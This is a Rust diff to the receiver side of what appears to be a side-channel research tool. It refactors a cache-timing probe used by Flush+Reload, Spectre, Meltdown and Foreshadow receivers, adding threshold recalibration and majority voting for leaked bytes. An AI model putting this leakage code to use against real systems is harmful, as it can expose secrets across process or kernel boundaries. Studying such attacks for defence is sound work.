@@ -76,16 +76,21 @@ pub struct Flushing {
 impl Flushing {
     pub fn prepare(receiver: Receiver, victim: &Victim) -> Result<Self> {
         let lines = std::array::from_fn(|value| victim.table.line(receiver.layout()(value as u8)));
-        let threshold = match receiver {
-            Receiver::Flush => flush_threshold(&lines)?,
-            _ => miss_threshold(lines[0])?,
-        };
-        lines.iter().for_each(|line| line.flush());
-        Ok(Self {
+        let mut probe = Self {
             receiver,
             lines,
-            threshold,
-        })
+            threshold: 0,
+        };
+        probe.calibrate().map(|()| probe)
+    }
+
+    fn calibrate(&mut self) -> Result<()> {
+        self.threshold = match self.receiver {
+            Receiver::Flush => flush_threshold(&self.lines)?,
+            _ => miss_threshold(self.lines[0])?,
+        };
+        self.lines.iter().for_each(|line| line.flush());
+        Ok(())
     }
 
     fn loads_quickly(&self, value: u8) -> bool {
@@ -110,13 +115,36 @@ impl Flushing {
         Ok(match self.receiver {
             Receiver::Reload | Receiver::Spectre => only(shuffled().filter(quick)),
             Receiver::Meltdown => only((0..=u8::MAX).filter(quick)),
-            Receiver::Foreshadow => (0..=u8::MAX).find(quick),
+            // A threshold that is too high makes the first line look quick, and the second too.
+            Receiver::Foreshadow => (0..=u8::MAX).find(quick).filter(|&it| it > 0 || !quick(&1)),
             Receiver::Flush => {
                 // The first timing after a system call is slow, so a line of no value takes it.
                 flush_time(victim.table.line(LINE));
                 only(shuffled().filter(|&value| self.flushes_slowly(value)))
             }
         })
+    }
+
+    fn vote(&self, victim: &Victim, index: usize) -> Result<Option<u8>> {
+        // A transient sender often fails, so its receivers wait for agreement.
+        let votes_needed = match self.receiver {
+            Receiver::Meltdown => 3,
+            Receiver::Spectre => 2,
+            _ => 1,
+        };
+        let patience = (!victim.interval.is_zero()).then(|| Instant::now() + 3 * victim.interval);
+        let mut votes = [0_u8; 256];
+        let mut tries = 0;
+        while tries < TRIES * votes_needed || patience.is_some_and(|end| Instant::now() < end) {
+            tries += 1;
+            if let Some(value) = self.round(victim, index)? {
+                votes[usize::from(value)] += 1;
+                if usize::from(votes[usize::from(value)]) == votes_needed {
+                    return Ok(Some(value));
+                }
+            }
+        }
+        Ok(None)
     }
 }
 
@@ -141,25 +169,11 @@ fn flush_threshold(lines: &[Line; 256]) -> Result<u64> {
 }
 
 impl Probe for Flushing {
+    /// The clock may have been disturbed when the threshold was taken.
     fn read_byte(&mut self, victim: &Victim, index: usize) -> Result<Option<u8>> {
-        // A transient sender often fails, so its receivers wait for agreement.
-        let votes_needed = match self.receiver {
-            Receiver::Meltdown => 3,
-            Receiver::Spectre => 2,
-            _ => 1,
-        };
-        let patience = (!victim.interval.is_zero()).then(|| Instant::now() + 3 * victim.interval);
-        let mut votes = [0_u8; 256];
-        let mut tries = 0;
-        while tries < TRIES * votes_needed || patience.is_some_and(|end| Instant::now() < end) {
-            tries += 1;
-            if let Some(value) = self.round(victim, index)? {
-                votes[usize::from(value)] += 1;
-                if usize::from(votes[usize::from(value)]) == votes_needed {
-                    return Ok(Some(value));
-                }
-            }
+        match self.vote(victim, index)? {
+            None => self.calibrate().and_then(|()| self.vote(victim, index)),
+            byte => Ok(byte),
         }
-        Ok(None)
     }
 }
